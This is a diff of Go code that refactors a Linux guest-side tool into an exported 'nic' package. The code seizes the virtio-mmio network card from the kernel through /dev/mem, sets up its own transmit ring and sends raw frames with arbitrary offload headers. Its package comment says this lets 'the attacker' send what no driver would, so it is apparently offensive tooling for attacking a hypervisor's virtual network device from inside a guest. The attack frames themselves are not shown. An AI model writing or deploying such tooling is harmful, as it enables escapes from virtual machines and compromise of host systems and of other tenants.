@@ -1,6 +1,7 @@
 //go:build linux
 
-package main
+// Package nic drives a guest's network card without its kernel, so that the attacker can send what no driver would.
+package nic
 
 import (
 	"encoding/binary"
@@ -37,9 +38,15 @@ const (
 	mmioDriver = "/sys/bus/platform/drivers/virtio-mmio"
 )
 
-// ring is the NIC's transmit queue, with one descriptor. Its pages hold that descriptor, the driver's area, the
+// An OffloadHint has the layout of struct virtio_net_hdr_v1.
+type OffloadHint struct {
+	Flags, Segmentation                              uint8
+	HeadSize, SegmentSize, SumStart, SumOffset, Rest uint16
+}
+
+// A Ring is the NIC's transmit queue, with one descriptor. Its pages hold that descriptor, the driver's area, the
 // device's area, and a frame.
-type ring struct {
+type Ring struct {
 	registers, memory []byte
 	physical          [4]uint64
 	sent              uint32
@@ -51,18 +58,19 @@ func transport() string {
 	return filepath.Base(filepath.Dir(device))
 }
 
-func onMMIO() bool {
+// IsOnMMIO reports whether the NIC is of the kind that can be seized.
+func IsOnMMIO() bool {
 	return unix.Access(mmioDriver+"/"+transport(), unix.F_OK) == nil && unix.Access("/dev/mem", unix.F_OK) == nil
 }
 
 func word(memory []byte, offset int) *uint32 { return (*uint32)(unsafe.Pointer(&memory[offset])) }
 
-func (r *ring) set(register int, value uint32) {
+func (r *Ring) set(register int, value uint32) {
 	atomic.StoreUint32(word(r.registers, register), value)
 }
 
-// seizeNIC takes every device from the kernel, which maps no page that a driver has a part of.
-func seizeNIC() (*ring, error) {
+// Seize takes every device from the kernel, which maps no page that a driver has a part of.
+func Seize() (*Ring, error) {
 	listed, err := os.ReadFile("/proc/iomem")
 	if err != nil {
 		return nil, err
@@ -80,7 +88,7 @@ func seizeNIC() (*ring, error) {
 	if err != nil {
 		return nil, err
 	}
-	r := &ring{}
+	r := &Ring{}
 	if r.registers, err = unix.Mmap(mem, base&^(page-1), page, readWrite, unix.MAP_SHARED); err != nil {
 		return nil, fmt.Errorf("mapping the NIC: %w", err)
 	}
@@ -93,7 +101,7 @@ func seizeNIC() (*ring, error) {
 }
 
 // startDevice resets the NIC, and gives it this ring.
-func (r *ring) startDevice() {
+func (r *Ring) startDevice() {
 	const acknowledged, featuresOK, driverOK = 3, 8, 4
 	r.set(deviceStatus, 0)
 	r.set(deviceStatus, acknowledged)
@@ -114,7 +122,7 @@ func (r *ring) startDevice() {
 }
 
 // allocate maps the pages, and finds their physical addresses.
-func (r *ring) allocate() (err error) {
+func (r *Ring) allocate() (err error) {
 	const flags = unix.MAP_SHARED | unix.MAP_ANONYMOUS | unix.MAP_LOCKED | unix.MAP_POPULATE
 	r.memory, err = unix.Mmap(-1, 0, len(r.physical)*page, readWrite, flags)
 	if err != nil {
@@ -133,8 +141,8 @@ func (r *ring) allocate() (err error) {
 	return err
 }
 
-// send waits until the device has taken the frame.
-func (r *ring) send(h offloadHint, frame []byte) {
+// Send waits until the device has taken the frame.
+func (r *Ring) Send(h OffloadHint, frame []byte) {
 	size, _ := binary.Encode(r.memory[3*page:], binary.LittleEndian, h) // It fits.
 	size += copy(r.memory[3*page+size:], frame)
 	binary.LittleEndian.PutUint64(r.memory, r.physical[3])
